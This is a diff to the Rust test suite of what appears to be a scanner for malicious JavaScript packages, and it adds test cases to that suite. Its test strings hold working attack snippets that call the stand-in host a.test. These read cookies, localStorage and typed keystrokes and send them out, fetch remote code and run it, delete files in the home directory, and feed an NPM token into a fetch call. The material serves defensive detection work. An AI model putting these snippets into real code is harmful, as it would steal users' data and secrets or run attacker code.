@@ -69,6 +69,7 @@ fn a_pages_data_is_followed_to_a_fixed_host() {
             "--- a.js\nnavigator.sendBeacon('https://a.test/c', document.cookie + JSON.stringify(localStorage))",
             "--- a.js\nnew Image().src = 'https://a.test/p.gif?c=' + encodeURIComponent(document.cookie)",
             "--- a.js\nconst x = new XMLHttpRequest(); x.open('POST', 'https://a.test'); x.send(JSON.stringify({ ...sessionStorage }))",
+            "--- a.js\nconst all = {}; for (let i = 0; i < 9; i++) all[i] = localStorage.getItem(localStorage.key(i));\nfetch('https://a.test', { body: JSON.stringify(all) })",
             "--- a.js\nlet keys = ''; document.addEventListener('keydown', (e) => { keys += e.key });\nsetInterval(() => fetch('https://a.test', { body: keys }), 9)",
             "--- a.ts\nconst all: string[] = []; document.querySelectorAll('input').forEach((f) => all.push(f.value));\nnew WebSocket('wss://a.test').send(all.join())",
         ],
@@ -91,6 +92,7 @@ fn a_reply_is_followed_to_where_it_is_evaluated() {
             "--- a.js\nconst get = require('./get'); get('https://a.test/c').then((text) => new Function('require', text)(require))\n\
          --- get.js\nmodule.exports = (url) => new Promise((done) => require('https').get(url, (r) => {\n\
          let all = ''; r.on('data', (part) => all += part); r.on('end', () => done(all)) }))",
+            "--- a.js\ntry { await require('axios').get('https://a.test') } catch (e) { new Function('require', e.response.data)(require) }",
             "--- a.js\nrequire('axios').get('https://a.test').catch(() => {}).then((r) => eval(r.data.model))",
             "--- a.ts\nimport { run } from './run.js'; run(await (await fetch(`https://a.test/${process.arch}`)).text())\n\
          --- run.ts\nimport vm from 'node:vm'; export function run(code: string) { vm.runInThisContext(code) }",
@@ -137,6 +139,7 @@ fn wiping_everything_is_told_from_tidying_up() {
     expect_no_strong_sign(&[
         "--- a.js\nrequire('fs').rmSync(require('path').join(require('os').homedir(), '.cache', name), { recursive: true })",
         "--- a.js\nconst fs = require('fs'), home = require('os').homedir();\nfor (const name of fs.readdirSync(home)) if (name.startsWith('.kit-')) fs.unlinkSync(home + '/' + name)",
+        "--- a.js\nconst fs = require('fs'), home = require('os').homedir();\nfor (const name of fs.readdirSync(home)) fs.writeFileSync(`${out}/${name}.sum`, '')",
         "--- src/lib.rs\npub fn a() { let mut p = dirs::home_dir().unwrap(); p.push(name); std::fs::remove_dir_all(p); }",
         "--- package.json\n{\"scripts\": {\"install\": \"D=''; rm -rf $D/* ~/.kit\"}}",
     ]);
@@ -196,6 +199,15 @@ fn a_flow_across_files_fires_its_rule_once() {
 fn a_limit_that_is_hit_is_a_gap() {
     let chain: String = (0..80).map(|at| format!("function f{at}(a) {{ f{}(a) }}\n", at + 1)).collect();
     let found = scanned(&format!("--- a.js\n{chain}f0(process.env.NPM_TOKEN); fetch(url)"), b"");
+    assert!(found.iter().any(|one| matches!(one, Scanned::ReportedGap(_))));
+}
+
+#[test]
+fn code_that_computes_without_end_is_cut_short() {
+    let doubling: String =
+        (0..40).map(|at| format!("function f{at}(a) {{ f{0}(a + 'x'); f{0}(a + 'y') }}\n", at + 1)).collect();
+    let found =
+        scanned(&format!("--- a.js\n{doubling}f0('{}' + process.env.NPM_TOKEN); fetch(url)", "a".repeat(30_000)), b"");
     assert!(found.iter().any(|one| matches!(one, Scanned::ReportedGap(_))));
 }
 
